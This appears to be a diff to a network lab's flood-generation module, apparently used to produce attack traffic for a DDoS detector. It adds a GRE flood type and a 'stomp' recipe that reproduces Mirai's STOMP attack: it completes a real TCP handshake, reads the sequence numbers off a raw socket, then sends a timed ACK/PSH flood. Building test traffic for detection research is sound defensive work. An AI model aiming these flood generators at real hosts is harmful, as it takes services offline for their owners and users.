@@ -1,7 +1,10 @@
 """Floods as packet rows, for the lab's wires or the simulated switch."""
 
+import socket
+import time
 from dataclasses import dataclass
 
+import dpkt
 import numpy as np
 from numpy.typing import NDArray
 
@@ -9,19 +12,20 @@ from controller.rules import Network
 from detector import packets as p
 from detector.mutations import mutate_packets
 from detector.packets import Packets
-from scenarios.traffic.frames import load_kernels, send, set_address
-from scenarios.traffic.recipe import Endpoint, at
+from scenarios.traffic.frames import load_kernels, send, set_address, timed_frames, transmit
+from scenarios.traffic.recipe import Endpoint, at, recipe
 from topologies.lab.isolation import Job
 from topologies.nodes import Host
 
 TCP_FLAGS = {"syn": p.SYN, "ack": p.ACK, "synack": p.SYN | p.ACK, "rst": p.RST, "fin": p.FIN}
+GRE = 47
 ECHO_REQUEST = {4: 8, 6: 128}
 FIRST_PORT, PORTS = 1024, 65536 - 1024
 
 
 @dataclass(frozen=True, slots=True)
 class Flood:
-    kind: str  # a key of TCP_FLAGS, "udp", "icmp" or "fragment"
+    kind: str  # a key of TCP_FLAGS, "udp", "icmp", "gre" or "fragment"
     rate: float  # packets a second
     count: int
     port: int | None = 80  # None: any
@@ -63,6 +67,8 @@ class Flood:
         if self.kind == "icmp":
             rows["protocol"] = p.ICMP if version == 4 else p.ICMPV6
             rows["flags"] = ECHO_REQUEST[version]
+        elif self.kind == "gre":
+            rows["protocol"] = GRE
         elif self.kind == "fragment":
             rows["protocol"], rows["fragment"] = p.UDP, p.LATER_FRAGMENT
         else:
@@ -75,3 +81,18 @@ class Flood:
 def flood(source: Host, target: Endpoint, shape: Flood) -> Job[NDArray[np.float64]]:
     load_kernels()
     return send(source, shape.packets(at(source, target.version), target))
+
+
+@recipe
+def stomp(source: Host, target: Endpoint, *, rate: float, count: int, port: int) -> None:
+    """Mirai's STOMP, in IPv4: a real handshake, and a second later data that overlaps itself."""
+    with socket.socket(socket.AF_INET, socket.SOCK_RAW, socket.IPPROTO_TCP) as ear:
+        ear.settimeout(5)
+        with socket.create_connection((str(target), port), timeout=5) as opened:
+            answer = dpkt.ip.IP(ear.recv(p.MTU)).tcp
+            shape = Flood("ack", rate, count, port, 808, 1, opened.getsockname()[1])
+            rows = shape.packets(at(source), target)
+            rows["seq"], rows["ack"] = answer.ack + np.arange(count), (answer.seq + 1) % (1 << 32)
+            rows["flags"] |= p.PSH
+            time.sleep(1)
+            transmit(source, timed_frames(rows))
